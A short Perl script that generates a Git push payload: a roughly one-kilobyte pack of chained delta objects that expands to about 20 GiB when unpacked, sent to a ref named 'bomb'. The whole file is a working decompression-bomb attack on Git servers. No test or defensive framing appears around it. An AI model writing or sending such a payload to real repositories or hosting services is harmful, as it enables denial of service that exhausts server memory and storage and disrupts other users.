# Prints a push of about a kilobyte whose deltas unpack to 20 GiB.
use strict;
use warnings;
use Compress::Zlib;
use Digest::SHA qw(sha1);

# Seven bits at a time, the lowest first.
sub varint {
	my ($n) = @_;
	return $n < 128 ? chr $n : chr($n & 127 | 128) . varint($n >> 7);
}

sub object {
	my ($type, $base, $content) = @_;
	my $len = length $content;
	return chr(128 | $type << 4 | $len & 15) . varint($len >> 4) . $base . compress($content);
}

my $zeros = "\0" x 65536;
my $pack = pack('a4NN', 'PACK', 2, 21) . object(3, '', $zeros);
# The instruction 0x80 copies the whole base.
for my $copies (16384 .. 16403) {
	$pack .= object(7, sha1("blob 65536\0$zeros"),
		varint(65536) . varint(65536 * $copies) . "\x80" x $copies);
}
my $command = '0' x 40 . ' ' . '1' x 40 . " refs/heads/bomb\0report-status side-band-64k";
printf '%04x%s0000%s', 4 + length $command, $command, $pack . sha1($pack);
